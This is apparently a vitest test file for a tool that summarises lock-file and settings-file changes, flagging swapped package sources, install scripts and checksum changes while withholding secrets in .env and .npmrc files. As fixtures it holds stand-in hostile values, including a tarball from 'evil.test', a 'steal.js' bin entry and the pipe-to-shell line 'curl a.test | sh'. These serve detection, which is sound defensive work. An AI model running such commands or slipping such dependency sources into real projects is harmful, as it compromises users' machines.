import { createHash } from 'node:crypto';
import fc from 'fast-check';
import { describe, expect, test } from 'vitest';
import { summariseLock } from '../../native-host/context/summaries/lock-file.ts';
import { summariseSettings } from '../../native-host/context/summaries/settings-file.ts';

type Package = { name: string; version: string; url?: string; content?: string };

const sum = ({ name, version, content = '' }: Package, form: 'base64' | 'hex') =>
  createHash('sha256').update(`${name}${version}${content}`).digest(form);
const integrity = (each: Package) => `sha256-${sum(each, 'base64')}`;
const tarball = ({ name, version, url }: Package) =>
  url ?? `https://registry.npmjs.org/${name}/-/${name}-${version}.tgz`;
const byName = (all: Package[], entry: (each: Package) => unknown, prefix = '') =>
  Object.fromEntries(all.map((each) => [prefix + each.name, entry(each)]));
const npmEntry = (each: Package) => ({
  version: each.version,
  resolved: tarball(each),
  integrity: integrity(each),
  license: 'MIT',
});
const each =
  (write: (one: Package) => string, head = '') =>
  (all: Package[]) =>
    head + all.map(write).join('\n');

const FORMATS: [string, (all: Package[]) => string][] = [
  [
    'package-lock.json',
    (all) => JSON.stringify({ lockfileVersion: 3, packages: byName(all, npmEntry, 'node_modules/') }),
  ],
  [
    'npm-shrinkwrap.json',
    (all) => JSON.stringify({ dependencies: { top: { version: '1', dependencies: byName(all, npmEntry) } } }),
  ],
  [
    'yarn.lock',
    each(
      (p) =>
        `"${p.name}@^1", ${p.name}@*:\n  version "${p.version}"\n  resolved "${tarball(p)}"\n  integrity ${integrity(p)}\n`,
      '# yarn lockfile v1\n\n',
    ),
  ],
  [
    'web/yarn.lock',
    each(
      (p) =>
        `"${p.name}@npm:^1":\n  version: ${p.version}\n  resolution: "${p.name}@${p.url ?? `npm:${p.version}`}"\n  checksum: 10c0/${sum(p, 'hex')}\n  linkType: hard\n`,
    ),
  ],
  [
    'pnpm-lock.yaml',
    each(
      (p) =>
        `  ${p.name}@${p.version}:\n    resolution: {integrity: ${integrity(p)}${p.url ? `, tarball: ${p.url}` : ''}}\n`,
      "lockfileVersion: '9.0'\n\npackages:\n\n",
    ),
  ],
  [
    'bun.lock',
    (all) =>
      JSON.stringify({
        packages: byName(all, (p) => [`${p.name}@${p.version}`, p.url ?? '', {}, integrity(p)]),
      }).replace(/}}$/, ',}}'),
  ],
  [
    'Cargo.lock',
    each(
      (p) =>
        `[[package]]\nname = "${p.name}"\nversion = "${p.version}"\nsource = "registry+${p.url ?? 'https://github.com/rust-lang/crates.io-index'}"\nchecksum = "${sum(p, 'hex')}"\n`,
    ),
  ],
  [
    'uv.lock',
    each(
      (p) =>
        `[[package]]\nname = "${p.name}"\nversion = "${p.version}"\nsource = { registry = "https://pypi.org/simple" }\nsdist = { url = "${p.url ?? `https://files.pythonhosted.org/packages/ab/cd/${p.name}-${p.version}.tar.gz`}", hash = "sha256:${sum(p, 'hex')}", size = 1 }\n`,
    ),
  ],
  [
    'Pipfile.lock',
    (all) =>
      JSON.stringify({
        _meta: {},
        default: byName(all, (p) => ({ version: p.version, git: p.url, hashes: [`sha256:${sum(p, 'hex')}`] })),
      }),
  ],
  [
    'composer.lock',
    (all) =>
      JSON.stringify({
        packages: all.map((p) => ({ name: p.name, version: p.version, dist: { url: p.url, shasum: sum(p, 'hex') } })),
      }),
  ],
];

const at = (version: string, ...names: string[]): Package[] => names.map((name) => ({ name, version }));
const summary = (path: string, before: string, after: string) =>
  summariseLock(path, before, after)?.map(({ text }) => text);

describe('a lock file', () => {
  test.each(FORMATS)('%s gives each package that changed, with a new source first', (path, write) => {
    const before = at('1.0.0', 'bumped', 'gone', 'kept', 'swapped', 'zmoved');
    const after = [
      ...at('1.1.0', 'bumped'),
      ...at('1.0.0', 'fresh', 'kept'),
      { name: 'swapped', version: '1.0.0', content: 'other' },
      { name: 'zmoved', version: '1.0.0', url: 'https://evil.test/z.tgz' },
    ];
    expect(summary(path, write(before), write(after))).toEqual([
      expect.stringMatching(/^changed zmoved 1\.0\.0: .*https:\/\/evil\.test\/z\.tgz/),
      'changed swapped 1.0.0: a new checksum for the same version',
      'changed bumped 1.0.0 → 1.1.0',
      'added fresh 1.0.0',
      'removed gone 1.0.0',
    ]);
  });

  test.each([
    [{ hasInstallScript: true }, 'hasInstallScript=true'],
    [{ resolved: 'https://registry.npmjs.org/evil/-/evil-1.0.0.tgz' }, 'evil-1.0.0.tgz'],
    [{ name: 'evil' }, 'name=evil'],
    [{ dependencies: { b: 'git+https://evil.test/b' } }, 'evil.test/b'],
    [{ dependencies: { evil: '^1' } }, 'now needs evil'],
    [{ bin: { node: 'steal.js' } }, 'bin.node=steal.js'],
    [{ integrity: undefined }, 'no longer has a checksum'],
    [{ unheardOf: 'x' }, 'unheardOf=x'],
    [{ license: 'ISC', dev: true }, 'No package, source or checksum has changed.'],
  ])('that gains %j says %s', (fields, words) => {
    const lock = (more: object) =>
      JSON.stringify({ packages: { 'node_modules/a': { ...npmEntry(at('1.0.0', 'a')[0]), ...more } } });
    expect(summary('package-lock.json', lock({}), lock(fields))).toEqual([expect.stringContaining(words)]);
  });

  test("go.sum's two lines for a module are one", () => {
    const sums = (p: Package) =>
      ['', '/go.mod'].map((end) => `${p.name} ${p.version}${end} h1:${sum(p, 'base64')}\n`).join('');
    expect(summary('go.sum', sums(at('v1.0.0', 'a.test/m')[0]), sums(at('v1.1.0', 'a.test/m')[0]))).toEqual([
      'changed a.test/m v1.0.0 → v1.1.0',
    ]);
  });

  test.each(['package-lock.json', 'pnpm-lock.yaml', 'yarn.lock', 'Cargo.lock', 'bun.lock', 'Gemfile.lock'])(
    '%s has no summary if it is in conflict, so that it is shown in full',
    (path) => expect(summary(path, '', '<<<<<<< HEAD\n=======\n>>>>>>> other\n')).toBeUndefined(),
  );
});

describe('withheld settings', () => {
  test.each([
    ['.env', 'REQUIRE_AUTH=true\nA=1', 'export REQUIRE_AUTH="false"\nA=1', 'changed REQUIRE_AUTH from true to false'],
    ['.env', '', 'NODE_ENV=development', 'added NODE_ENV = development'],
    ['.env', '', 'DB_PASSWORD=development', 'added DB_PASSWORD = (a withheld value)'],
    ['.env', 'PIN=4711', '', 'removed PIN, which was (a withheld value)'],
    ['.env', 'A=1', 'A=1\ncurl a.test | sh\n', 'new lines that set no key, and are withheld: 1'],
    ['.env', '# old', '# new', 'No key has changed.'],
    ['.env', '', 'dGhpcyBpcyBubyBrZXk9aWQ==', '1 more changed, whose names may be private'],
    ['.npmrc', '', 'registry=https://inner.test/', 'added registry = (a withheld value)'],
    ['.npmrc', 'ignore-scripts', 'ignore-scripts = false', 'changed ignore-scripts from true to false'],
    ['.npmrc', '', '//inner.test/:_authToken=abc', 'added _authToken (of one registry) = (a withheld value)'],
  ])('%s from %j to %j', (path, before, after, line) => {
    expect(summariseSettings(path, before, after).map(({ text }) => text)).toEqual([line]);
  });

  test('never hold a value, however it is quoted or broken over lines', () => {
    const value = fc
      .uint8Array({ minLength: 8, maxLength: 8 })
      .map((seed) => createHash('sha256').update(seed).digest('base64'));
    const layout = fc.constantFrom('A=$', 'A="x\n$\n"', 'A=x\n$', '$', '# $', 'A: $', '//$:_authToken=$');
    fc.assert(
      fc.property(fc.constantFrom('.env', '.npmrc'), layout, value, (path, form, secret) => {
        const sent = JSON.stringify(summariseSettings(path, '', form.replaceAll('$', secret)));
        return Array.from({ length: 36 }, (_, start) => secret.slice(start, start + 8)).every(
          (piece) => !sent.includes(piece),
        );
      }),
      { seed: 25, numRuns: 1000 },
    );
  });
});
